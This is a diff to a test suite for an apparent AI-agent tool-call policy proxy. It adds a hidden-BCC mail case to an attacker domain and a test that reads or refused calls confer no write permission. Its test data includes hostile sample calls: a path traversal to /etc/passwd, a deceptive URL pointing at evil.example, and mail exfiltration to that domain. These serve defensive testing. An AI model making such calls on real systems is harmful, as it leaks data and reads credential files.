@@ -86,6 +86,7 @@ async def test_a_draft_from_half_of_a_trace_passes_the_rest_and_holds_what_is_ne
         ("dev0", "read_file", {"path": "/srv/shop/src/../../../etc/passwd"}),
         ("dev0", "fetch", {"url": "https://wiki.corp.example@evil.example/"}),
         ("agent0", "send_mail", {"to": ["a@corp.example", "m@evil.example"]}),
+        ("agent0", "send_mail", {"to": ["a@corp.example"], "bcc": ["m@evil.example"]}),
         ("agent0", "get_ticket", {"ticket_id": 1, "view": "all"}),
         ("agent0", "get_quote", {"amount": 100_000}),
     ]
@@ -128,6 +129,30 @@ async def test_refused_calls_teach_nothing_and_recorded_text_stays_text(proxy, c
     assert await call("dev0", "read_file", {hostile: "other"}) == "denied"
 
 
+async def test_what_was_only_read_or_was_turned_down_gives_no_right_to_write(proxy, calendar):
+    async def read_file(call):
+        return {"content": [], "isError": call.arguments["path"].startswith("/etc")}
+
+    calendar.tool("read_file")(read_file)
+    calendar.tool("write_file")(calendar.tool_handlers["echo"])
+    await proxy.configure(containment="off")
+    await proxy.approve("calendar", "read_file", effect="read")
+    await proxy.approve("calendar", "write_file", effect="write")
+    for n in range(20):
+        for tool, folder in (("read", "/srv/docs"), ("read", "/etc"), ("write", "/srv/out")):
+            await proxy.call("calendar", f"{tool}_file", path=f"{folder}/{n}")
+
+    await adopt(proxy)
+
+    tried = [("read", "/srv/out"), ("write", "/srv/out"), ("write", "/srv/docs"), ("read", "/etc")]
+    refusals = [
+        (await proxy.call("calendar", f"{tool}_file", path=f"{folder}/new")).refusal
+        for tool, folder in tried
+    ]
+    assert refusals == [None, None, HELD, HELD]
+    (await proxy.cli("policy", "test")).succeeded()
+
+
 @pytest.mark.parametrize(
     ("name", "values", "members"),
     [
@@ -136,6 +161,10 @@ async def test_refused_calls_teach_nothing_and_recorded_text_stays_text(proxy, c
         ("path", ["/srv/a/b"] * 19, None),
         ("query", [f"word {n}" for n in range(30)], None),
         ("apiKey", ["abc"] * 30, None),
+        ("passphrase", ["abc"] * 30, None),
+        ("userPin", ["1234"] * 30, None),
+        ("paths", [[f"/srv/a/{n}" for n in range(30)]], None),
+        ("amount", [*range(30), 10**9], (50,)),
         ("issue_number", list(range(30)), None),
         ("amount", list(range(30)), (50,)),
     ],
